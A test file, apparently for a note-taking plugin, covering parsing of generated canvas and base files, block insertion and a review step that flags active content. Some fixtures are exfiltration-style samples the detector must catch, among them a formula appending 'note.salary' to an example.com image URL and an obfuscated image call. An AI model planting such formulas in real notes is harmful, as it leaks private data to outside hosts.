import * as fc from "fast-check";
import { applyChanges } from "../../../diff/changes.ts";
import { splitFrontMatter } from "../../../markdown/front-matter.ts";
import { selectPassage } from "../../../passage/passage.ts";
import { createReview, undoFindings } from "../../../runs/review.ts";
import { createEmptyResult } from "../../result.ts";
import { parseDocumentFile } from "./file.ts";
import { INSERT_DOCUMENT_ACTIONS } from "./insert.ts";

const createNode = (id, fields = {}) => ({ id, type: "text", text: id, x: 0, y: 0, width: 200, height: 60, ...fields });
const formatCanvas = (nodes, edges = []) => JSON.stringify({ nodes, edges }, null, 2);
const CANVAS = formatCanvas([createNode("a"), createNode("b")], [{ id: "e", fromNode: "a", toNode: "b" }]);
const BASE = 'filters:\n  and:\n    - file.hasTag("book")\nviews:\n  - type: table\n    name: Books';

test.each([
  ["a bare canvas", CANVAS, "canvas", CANVAS, ""],
  ["a fenced canvas", `Here:\n\n\`\`\`json\n${CANVAS}\n\`\`\`\n\nDone.`, "canvas", CANVAS, "Here:\n\nDone."],
  ["an unfenced canvas after prose", `Here:\n${CANVAS}`, "canvas", CANVAS, "Here:"],
  ["a bare base", BASE, "base", BASE, ""],
  ["a fenced base", `\`\`\`yaml\n${BASE}\n\`\`\``, "base", BASE, ""],
])("%s is saved as its own type", (_, text, extension, source, commentary) => {
  expect(parseDocumentFile(text)).toMatchObject({ extension, content: `${source}\n`, commentary, problem: null });
});

test.each([`# Books\n\n\`\`\`base\n${BASE}\n\`\`\``, '# Books\n\n```json\n{"nodes": 3}\n```'])(
  "a note with a code block stays a note: %j",
  (text) => expect(parseDocumentFile(text)).toMatchObject({ extension: "md", title: "Books", content: `${text}\n` }),
);

test.each([
  [CANVAS.slice(0, -20), "JSON"],
  [formatCanvas([createNode("a", { width: "wide" })]), "nodes.0.width must be of type number"],
  [formatCanvas([createNode("a"), createNode("a")]), 'the id "a" is used twice'],
  [formatCanvas([createNode("a")], [{ id: "e", fromNode: "a", toNode: "z" }]), 'the node "z"'],
  ["views:\n  - name: Books", "views.0.type must be of type string"],
  ["views:\n  - type: table\n   name: Books", "The base is invalid"],
])("an invalid file names its fault (%#)", (text, message) => {
  expect(parseDocumentFile(text).problem?.message).toContain(message);
});

const reviewDocument = (text) =>
  createReview({ passage: selectPassage("Text.", 0, 5).passage, outputKind: "document", expectedChanges: [] }, text);

test("undoing a finding removes only the active content", () => {
  const review = reviewDocument("One.\n\n```dataviewjs\nrun()\n```\n\nTwo <% tp.x %>.");
  expect(review.getFindings().map(({ code }) => code)).toEqual(["active-content", "active-content"]);
  expect(undoFindings(review, review.getFindings()).getResult()).toBe("One.\n\n\n\nTwo .");
});

test.each(["See ![map][m].\n\n[m]: https://example.com/m.png", "> ```dataviewjs\n> run()\n> ```"])(
  "active content that depends on its context is a finding: %j",
  (text) => {
    const review = reviewDocument(text);
    expect(review.getFindings()).toMatchObject([{ code: "active-content" }]);
    expect(undoFindings(review, review.getFindings()).getFindings()).toEqual([]);
  },
);

test.each([
  createNode("a", { text: "```dataviewjs\nrun()\n```" }),
  createNode("a", { type: "link", url: "https://example.com" }),
])("a card that runs or loads is a finding (%#)", (node) => {
  const findings = reviewDocument(`\`\`\`json\n${formatCanvas([node])}\n\`\`\``).getFindings();
  expect(findings).toMatchObject([{ code: "active-content" }]);
});

const formatBase = (formula) => `formulas:\n  cover: ${formula}\n${BASE}`;

test.each([
  formatBase(`'image("https://example.com/?" + note.salary)'`),
  formatBase(`"\\x69mage (note.url)"`),
  `\`\`\`yaml\n${formatBase(`'html(note.body)'`)}\n\`\`\``,
  `\`\`\`base\n${formatBase("note.url")}\n    image: formula.cover\n\`\`\``,
  `# Books\n\n\`\`\`base\n${formatBase("image(note.url)")}\n\`\`\``,
  '```mermaid\ngraph TD; A["<img src=https://example.com/a.png>"]\n```',
  "```tasks\nfilter by function task.run()\n```",
])("a formula, diagram or query that runs or loads is one finding (%#)", (text) => {
  expect(reviewDocument(text).getFindings()).toMatchObject([{ code: "active-content" }]);
});

test.each([formatBase("note.price * 2"), "```mermaid\ngraph TD; A[Image<br>B]\n```", "```tasks\nnot done\n```"])(
  "a formula, diagram or query that loads nothing is no finding (%#)",
  (text) => expect(reviewDocument(text).getFindings()).toEqual([]),
);

function insertDocument(actionId, noteText, from, to, text) {
  const { passage } = selectPassage(noteText, from, to);
  const action = INSERT_DOCUMENT_ACTIONS.find(({ id }) => id === actionId);
  const output = { passage, text, generation: createEmptyResult(null) };
  const location = { noteText, from, to, passage };
  return action.findProblem(output)?.code ?? applyChanges(noteText, [action.createChange(output, location)]);
}

const NOTE = "---\na: 1\n---\nFirst.\n\n> One\n> two\n\nLast.";

test.each([
  ["insertTop", "---\na: 1\n---\n> New\n\nFirst.\n\n> One\n> two\n\nLast."],
  ["insertAbove", "---\na: 1\n---\nFirst.\n\n> New\n\n> One\n> two\n\nLast."],
  ["insertBelow", "---\na: 1\n---\nFirst.\n\n> One\n> two\n\n> New\n\nLast."],
])("%s keeps whole blocks together", (actionId, expected) => {
  expect(insertDocument(actionId, NOTE, NOTE.indexOf("two"), NOTE.indexOf("two") + 3, "> New")).toBe(expected);
});

test.each([
  ["```js\nopen", "```js\nopen\n```\n\nText."],
  ["---\nb: 2\n---\nNew.", "````yaml\n---\nb: 2\n---\n````\n\nNew.\n\nText."],
  ["New %% open", "unclosed-comment"],
])("an inserted %j does not change how the note is parsed", (text, expected) => {
  expect(insertDocument("insertTop", "Text.", 0, 5, text)).toBe(expected);
});

test("an insertion keeps the front matter, and every other line in its order", async () => {
  const line = fc.constantFrom("", "Text.", "- item", "> quote", "# Title", "```", "| a | b |", "  indented");
  const actionId = fc.constantFrom("insertTop", "insertAbove", "insertBelow");
  const head = fc.constantFrom("", "---\na: 1\n---\n");
  await fc.assert(
    fc.property(head, fc.array(line, { maxLength: 8 }), fc.nat(), actionId, (frontMatter, lines, seed, id) => {
      const note = frontMatter + lines.join("\n");
      const from = seed % (note.length + 1);
      const result = insertDocument(id, note, from, note.length, "NEW");
      const listLines = (text) => text.split("\n").filter((each) => !["", "```"].includes(each));
      expect(splitFrontMatter(result).head).toBe(frontMatter);
      expect(listLines(result).filter((each) => each !== "NEW")).toEqual(listLines(note));
      expect(listLines(result)).toContain("NEW");
    }),
    { seed: 15, numRuns: 300 },
  );
});
